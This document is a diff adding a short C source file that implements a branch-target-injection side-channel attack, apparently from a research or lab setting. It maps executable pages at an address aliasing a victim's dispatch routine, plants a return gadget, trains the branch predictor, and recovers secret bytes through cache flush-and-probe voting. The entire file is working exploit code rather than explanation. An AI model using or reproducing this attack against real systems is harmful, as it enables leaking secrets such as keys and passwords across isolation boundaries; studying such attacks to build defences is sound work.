@@ -1,0 +1,40 @@
+#include "steer.h"
+
+#include <err.h>
+#include <string.h>
+#include <sys/mman.h>
+
+enum { PAGE = 4096, RET = 0xc3, ROUNDS = 9 };
+
+static handler* own_dispatch;
+static void* own_gadget;
+
+void prepare(const struct victim* victim) {
+    const uintptr_t low = (uint32_t)victim->dispatch;
+    /* NOLINTNEXTLINE(performance-no-int-to-ptr): the address itself is the point */
+    char* pages =
+        /* NOLINTNEXTLINE(performance-no-int-to-ptr): the address is the point. */
+        mmap((void*)(low - low % PAGE), (size_t)2 * PAGE, PROT_READ | PROT_WRITE | PROT_EXEC,
+             MAP_PRIVATE | MAP_ANONYMOUS | MAP_FIXED, -1, 0);
+    if (pages == MAP_FAILED) err(1, "mmap");
+    char* copy = memcpy(pages + low % PAGE, (const void*)dispatch,
+                        (size_t)(dispatch_end - (const char*)dispatch));
+    own_dispatch = (handler*)copy;
+    own_gadget = memset(copy + (victim->gadget - victim->dispatch), RET, 1);
+}
+
+void train(void) {
+    for (int n = 0; n < 3; ++n) own_dispatch(&own_gadget, NULL, NULL);
+}
+
+int leak_byte(const struct victim* victim, unsigned index) {
+    unsigned votes[256] = {0};
+    for (int round = 0; round < ROUNDS; ++round) {
+        flush_probe(victim->probe);
+        train();
+        flush_line(victim->slot);
+        victim->serve(index);
+        collect_votes(victim->probe, votes);
+    }
+    return most_voted(votes);
+}
